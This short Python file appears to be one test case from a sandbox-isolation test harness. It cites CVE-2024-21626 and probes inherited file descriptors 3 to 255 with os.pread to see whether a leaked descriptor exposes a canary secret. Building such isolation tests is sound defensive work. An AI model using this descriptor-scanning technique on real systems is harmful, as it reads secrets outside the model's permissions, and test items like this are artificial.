"""Read a secret through a descriptor that the caller forgot to close.

category: secrets
judge: output
proof: {secret}
closed by: supervisor
reference: CVE-2024-21626
"""

import os

import arena


def attack():
    def read(fd):
        return f"read {arena.canary_in(os.pread(fd, 100, 0))} from descriptor {fd}"

    return arena.first_that_works(read, range(3, 256))
